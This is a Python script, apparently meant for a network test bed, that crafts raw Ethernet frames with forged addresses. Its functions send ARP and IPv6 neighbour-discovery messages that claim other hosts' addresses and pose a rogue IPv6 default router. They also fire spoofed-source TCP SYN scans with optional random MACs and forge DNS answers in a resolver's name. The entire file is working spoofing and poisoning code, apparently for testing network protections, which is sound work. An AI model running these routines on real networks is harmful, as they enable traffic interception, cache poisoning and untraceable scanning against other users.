"""Run in the test bed: Ethernet frames whose addresses need not be the sender's."""

import random
import socket
import struct
import sys
import time
from ipaddress import ip_address, ip_network

IPV4, ARP, IPV6, TCP, UDP, ICMPV6 = 0x0800, 0x0806, 0x86DD, 6, 17, 58
EVERYONE, ALL_NODES = b"\xff" * 6, bytes.fromhex("333300000001")

link = socket.socket(socket.AF_PACKET, socket.SOCK_RAW)
link.bind(("eth0", 0))
OWN_MAC = link.getsockname()[4]


def checksum(data):
    total = sum(struct.unpack(f"!{len(data) // 2}H", data)) % 0xFFFF
    return (0xFFFF - total).to_bytes(2)


def packet(src, dst, protocol, payload, checksum_at):
    pseudo = src.packed + dst.packed + struct.pack("!HH", protocol, len(payload))
    payload = payload[:checksum_at] + checksum(pseudo + payload) + payload[checksum_at + 2 :]
    if src.version == 6:
        header = struct.pack("!HIHBB", IPV6, 6 << 28, len(payload), protocol, 255)
        return header + src.packed + dst.packed + payload
    header = struct.pack("!HHIBB", 0x4500, 20 + len(payload), 0, 64, protocol)
    ends = src.packed + dst.packed
    return IPV4.to_bytes(2) + header + checksum(header + ends) + ends + payload


def claim(asked, *addresses):
    """Asks for the address `asked` by ARP or neighbour discovery, as each of `addresses`."""
    target = ip_address(asked)
    for address in map(ip_address, addresses):
        if address.version == 4:
            ends = OWN_MAC + address.packed + bytes(6) + target.packed
            link.send(EVERYONE + OWN_MAC + struct.pack("!HHHBBH", ARP, 1, IPV4, 6, 4, 1) + ends)
            continue
        solicitation = bytes([135, *bytes(7)]) + target.packed + b"\1\1" + OWN_MAC
        as_router = bytes([136, 0, 0, 0, 0xA0, 0, 0, 0]) + address.packed + b"\2\1" + OWN_MAC
        for message in (solicitation, as_router):
            link.send(
                ALL_NODES + OWN_MAC + packet(address, ip_address("ff02::1"), ICMPV6, message, 2)
            )


def advertise(source, prefix):
    """Poses as the default router, and as the owner of a /64."""
    message = struct.pack("!BBHBBH8x", 134, 0, 0, 64, 0, 600) + b"\1\1" + OWN_MAC
    message += struct.pack("!BBBBII4x", 3, 4, 64, 0xC0, 600, 600) + ip_address(prefix).packed
    link.send(
        ALL_NODES + OWN_MAC + packet(ip_address(source), ip_address("ff02::1"), ICMPV6, message, 2)
    )


def scan(router_mac, sources, target, count, rate, macs="own", port="0"):
    """SYNs to one port or to changing ones, each from another address of the network `sources`."""
    to, network, chance = (
        bytes.fromhex(router_mac.replace(":", "")),
        ip_network(sources),
        random.Random(f"{count} {rate}"),
    )
    began = time.monotonic()
    for number in range(int(count)):
        source = network[(2 + number * 40_503) % network.num_addresses]
        ports = chance.randrange(32_768, 61_000), int(port) or 1 + number % 60_000
        syn = struct.pack("!HHIIBBH4x", *ports, number, 0, 0x50, 2, 1024)
        mac = OWN_MAC if macs == "own" else b"\x06" + chance.randbytes(5)
        link.send(to + mac + packet(source, ip_address(target), TCP, syn, 16))
        if (ahead := began + number / float(rate) - time.monotonic()) > 0.002:
            time.sleep(ahead)


def answer_oneself(router_mac, resolver, client, name, address):
    """Asks a resolver for a name, and sends the gateway an answer in the resolver's name."""
    to, ends = bytes.fromhex(router_mac.replace(":", "")), [*map(ip_address, (client, resolver))]
    labels = b"".join(bytes([len(each)]) + each for each in name.encode().split(b"."))
    asked = labels + b"\0\0\1\0\1"
    record = b"\xc0\x0c\0\1\0\1\0\0\0\1\0\4" + ip_address(address).packed
    question, answer = b"id\1\0\0\1" + bytes(6), b"id\x81\x80\0\1\0\1" + bytes(4)
    for step, message in ((1, question + asked), (-1, answer + asked + record)):
        datagram = struct.pack("!HHH2x", *(40_053, 53)[::step], 8 + len(message)) + message
        link.send(to + OWN_MAC + packet(*ends[::step], UDP, datagram, 6))


if __name__ == "__main__":
    globals()[sys.argv[1]](*sys.argv[2:])
